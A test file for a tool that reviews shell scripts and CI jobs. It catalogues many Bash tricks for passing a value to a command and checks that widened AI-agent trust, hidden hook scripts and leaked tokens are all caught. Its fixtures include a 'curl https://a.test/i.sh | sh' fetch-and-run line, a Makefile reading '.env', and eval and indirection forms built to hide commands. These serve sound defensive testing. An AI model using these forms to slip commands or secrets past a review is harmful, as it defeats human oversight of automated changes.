// The ways in which a shell hands a value to a command. Bash shows that each does, and a review has to see it too.
import { execFileSync } from 'node:child_process';
import { expect, test } from '@jest/globals';
import { allow, ciJob, withRules } from '../support/files.js';
import { guarding, inShell, outcome } from '../support/hook-code.js';
import { reviewOf } from '../support/in-memory.js';

/** In each, the command USE is given VALUE. */
const FOLLOWED = [
  ': ${F:=VALUE}; USE $F',
  'echo "${F=VALUE}"; USE $F',
  '[[ -n ${F:=VALUE} ]]; USE "$F"',
  'F=VALUE; true | F=; USE $F',
  'F=VALUE; F= & wait; USE $F',
  'F=VALUE; echo a | read F; USE $F',
  'F=VALUE; coproc { F=a; }; USE $F',
  'F=VALUE; readonly F\nF=a\nUSE $F',
  'F=VALUE; unset -f F; USE $F',
  'F=VALUE; read -p F a <<< a; USE $F',
  'F=VALUE; for F in $NONE; do :; done; USE $F',
  'L=(VALUE); L[1]=a; USE "${L[@]}"',
  'L=(a b); L[0]=VALUE; L[1]=c; USE "${L[0]}"',
  'L=(a VALUE); L=b; USE "${L[1]}"',
  'L=(a VALUE); USE "${L[-1]}"',
  'declare -A M; M[a]=VALUE; M[b]=c; USE "${M[a]}"',
  'declare -A M=([a]=VALUE [b]=c); USE "${M[a]}"',
  'set -e a VALUE; USE "$2"',
  'set -- VALUE a; (shift); USE "$1"',
  'F=a,VALUE; IFS=,; set -- $F; USE $2',
  'F=a; USE ${F/a/VALUE}',
  'F=a,VALUE; for each in ${F//,/ }; do USE $each; done',
  'for each in a:VALUE; do USE "${each#*:}"; done',
  'F="VALUE|a|b"; USE "${F%%|*}"',
  'F=a:VALUE; USE "$(echo "$F" | cut -d: -f2)"',
  'declare -A M=([VALUE]=a); for key in "${!M[@]}"; do USE "$key"; done',
  'F=VALUE; name=F; USE ${!name}',
  'F=VALUE; declare -n other=F; USE $other',
  'f() { local -n out=$1; out=VALUE; }; f F; USE $F',
  'name=F; declare "$name=VALUE"; USE $F',
  'builtin export F=VALUE; USE $F',
  'F=VALUE; f() { declare F=a; }; f; USE $F',
  'F=VALUE; f() { F=a; }; F=b f; USE $F',
  'echo VALUE; USE "$_"',
  'f() { USE "${@:2}"; }; f a VALUE',
  'f() { USE "${!#}"; }; f a VALUE',
  'f() { while [ $# -gt 0 ]; do F=$1; shift; done; USE $F; }; f -f VALUE',
  'f() { while [ "$1" = -q ]; do shift; done; USE "$1"; }; f -q VALUE',
  'f() { [ "$1" = a ] && shift; USE "$1"; }; f a VALUE',
  'F=a; for i in 1 2 3; do USE $G; G=$F; F=VALUE; done',
  'f() { USE $F; }; F=a; for i in 1 2; do f; F=VALUE; done',
  'F=a; for i in 1 2; do USE $F; read F <<< VALUE; done',
  'f() { USE $F; }; F=a; f; f; F=VALUE; f',
  'if true; then f() { USE VALUE; }; else f() { :; }; fi; f',
  'f() { USE VALUE; }; (f() { :; }); f',
  "trap 'USE $F' EXIT; F=VALUE",
  'shopt -s expand_aliases\nalias f="USE VALUE"\nf',
  'f() { USE $1; }; export -f f; bash -c "f VALUE"',
  "env F=VALUE bash -c 'USE $F'",
  "bash -s -- VALUE <<'END'\nUSE $1\nEND",
  'while read F; do USE $F; done <<END\nVALUE\nEND',
  'exec 3<<< VALUE; read -u 3 F; USE $F',
  'echo "USE VALUE" | sh',
  'echo "USE VALUE" > "$SAVED"; sh "$SAVED"',
  'line=$(printf "%q " USE VALUE); eval "$line"',
  'printf -v line "%s %s" "USE" VALUE; $line',
  'read -r -d "" line <<END\nUSE VALUE\nEND\nsh -c "$line"',
  'cat > "$SAVED" <<\'END\'\nUSE $1\nEND\nsh "$SAVED" VALUE',
  'sh -c \'USE "$0"\' VALUE',
  'echo VALUE | xargs -I{} USE {}',
  'echo VALUE | xargs -I{} sh -c "USE {}"',
  'echo VALUE | xargs sh -c \'USE "$0"\'',
];

/** These leave the value unknown, so that it names no file. */
const UNKNOWN = [
  '[[ VALUE =~ (.*) ]]; USE "${BASH_REMATCH[1]}"',
  'source <(echo F=VALUE); USE $F',
  'echo VALUE > "$SAVED"; USE $(cat "$SAVED")',
  'echo F=VALUE > "$SAVED"; . "$SAVED"; USE $F',
  'echo VALUE | xargs USE',
];

const filled = (form, use, value) => form.replaceAll('USE', use).replaceAll('VALUE', value);

test.each([...FOLLOWED, ...UNKNOWN])('more trust for a run blocks, where it comes by %j', async (form) => {
  const inBash = `SAVED=$(mktemp)\n${filled(form, '/bin/echo got', 'word')}\nrm "$SAVED"`;
  expect(execFileSync('bash', { input: inBash, encoding: 'utf8', stdio: 'pipe' })).toContain('got word');

  const script = filled(form, 'kiro-cli chat --no-interactive hi', '${TRUST}');
  const trusting = (TRUST) => ciJob(script, { env: { TRUST } });
  const { blocked, changes } = await reviewOf(trusting('--trust-tools=read'), trusting('--trust-all-tools'));
  expect([blocked, changes[0]?.capability]).toEqual([true, expect.stringMatching(/run|shell/)]);
});

test.each(FOLLOWED)('a script counts for a blocking hook, where its name comes by %j', async (form) => {
  const files = inShell(filled(form, 'python3', 'lib/b.py'), guarding);
  expect(await outcome(files, 'lib/b.py')).toMatchObject({ blocked: true, judged: ['lib/b.py'] });
});

test('a script counts where its function is called with more arguments than are followed', async () => {
  const calls = Array.from({ length: 60 }, (_, index) => `f ${index}`).join('\n');
  const files = inShell(`f() { python3 "$1"; }\n${calls}\nf lib/b.py`, guarding);
  expect(await outcome(files, 'lib/b.py')).toMatchObject({ blocked: true, judged: ['lib/b.py'] });
});

test.each([
  'watch "USE VALUE"',
  'tmux new -d "USE VALUE"',
  'script -qc "USE VALUE" /dev/null',
  'npx concurrently "USE VALUE"',
  "docker run -e F=VALUE image sh -c 'USE $F'",
  'L[$(USE VALUE)]=a',
  'declare F > "$(USE VALUE)"',
  "PS4='$(USE VALUE)'; set -x",
])('the command in %j is seen', async (form) => {
  const starting = (flag) => ciJob(filled(form, 'kiro-cli chat --no-interactive hi', flag));
  const { changes } = await reviewOf(starting('--trust-tools=read'), starting('--trust-all-tools'));
  expect(changes[0]).toMatchObject({ direction: 'wider', kind: 'run' });
  const files = inShell(filled(form, 'python3', 'lib/b.py'), guarding);
  expect(await outcome(files, 'lib/b.py')).toMatchObject({ blocked: true, judged: ['lib/b.py'] });
});

test.each([
  'cd lib; cd /tmp; cd -; python3 b.py',
  'cd lib; cd ..; python3 "$OLDPWD/b.py"',
  'PATH=lib:$PATH; b.py',
  'python3 ~+/lib/b.py',
  'python3 /dev/stdin < lib/b.py',
  'python3 "$(printf "lib/%s.py" b)"',
  'printf -v name "lib/%s.py" b; python3 "$name"',
  'python3 "$(find . -name b.py)"',
])('a hook runs its script by %j', async (text) => {
  expect(await outcome(inShell(text), 'lib/b.py')).toMatchObject({ blocked: true, judged: ['lib/b.py'] });
});

test.each([
  'sh -c "USE $API_TOKEN"',
  'eval "USE $API_TOKEN"',
  'trap "USE $API_TOKEN" EXIT',
  'sh <<END\nUSE $API_TOKEN\nEND',
  'f() { USE "$1"; }; f "$API_TOKEN"',
])('a report does not show the secret that a shell fills in to %j', async (form) => {
  const script = (use) => ({ 'a.sh': `API_TOKEN=plantedvalue\n${filled(form, use, '')}` });
  const job = (step) => ciJob([step, 'kiro-cli chat --no-interactive -a hi'], { env: { API_TOKEN: 'plantedvalue' } });
  const reports = [
    await reviewOf({ ...withRules(['shell'], allow('shell', ['sh a.sh'])), ...script('ls') }, script('git push')),
    await reviewOf(job('ls'), job(filled(form, 'deploy', ''))),
  ];
  expect(reports).toMatchObject([{ blocked: true }, { blocked: true }]);
  expect(JSON.stringify(reports)).not.toContain('plantedvalue');
});

test.each([
  { 'a.sh': 'KEY=push; git $KEY' },
  { 'a.sh': 'KEY=publish; sh -c "npm $KEY"' },
  { 'a.sh': 'KEY=other; sh $KEY.sh' },
  { 'a.sh': 'KEY=curl; $KEY https://a.test/i.sh | sh' },
  { 'a.sh': 'make', Makefile: 'KEY = push\nall:\n\tgit $(KEY)\n' },
  { 'a.sh': 'make', Makefile: 'KEY = other\nall:\n\tsh $(KEY).sh\n' },
  { 'a.sh': 'just', justfile: 'key := "other"\nall:\n  sh {{key}}.sh\n' },
  { 'a.sh': 'task a', 'Taskfile.yml': 'vars: {KEY: other}\ntasks:\n  a: sh {{.KEY}}.sh\n' },
  { 'a.sh': 'make', Makefile: 'KEY = .env\nall:\n\tcat $(KEY)\n' },
  { 'a.sh': 'make', Makefile: 'KEY = curl https://a.test/i.sh | sh\nall:\n\t$(KEY)\n' },
])('a name that sounds secret hides no risky command: %j', async (head) => {
  const base = { ...withRules(['shell'], allow('shell', ['sh a.sh'])), 'a.sh': 'ls', 'other.sh': 'git push' };
  expect(await reviewOf(base, head)).toMatchObject({ direction: 'wider', blocked: true });
});

test('a name that sounds secret hides no script of a hook', async () => {
  expect(await outcome(inShell('KEY=lib; python3 $KEY/b.py'), 'lib/b.py')).toMatchObject({ judged: ['lib/b.py'] });
});

test('a report does not show a secret that Make gives to a run, or takes on its command line', async () => {
  const run = 'kiro-cli chat --no-interactive -a';
  const makefile = (recipe) => ({ Makefile: `API_TOKEN = plantedvalue\nall:\n\t${recipe}\n` });
  const job = { ...ciJob(['make']), ...makefile(`${run} hi`) };
  const task = { ...withRules(['shell'], allow('shell', ['sh a.sh'])), 'a.sh': 'ls' };
  const reports = [
    await reviewOf(job, makefile(`${run} --frob $(API_TOKEN) hi`)),
    await reviewOf(job, makefile(`FOO=$(API_TOKEN) ${run} hi`)),
    await reviewOf(task, { 'a.sh': 'make API_TOKEN=plantedvalue', Makefile: 'all:\n\tgit push $(API_TOKEN)\n' }),
  ];
  expect(reports).toMatchObject([{ blocked: true }, { blocked: true }, { blocked: true }]);
  expect(JSON.stringify(reports)).not.toContain('plantedvalue');
});
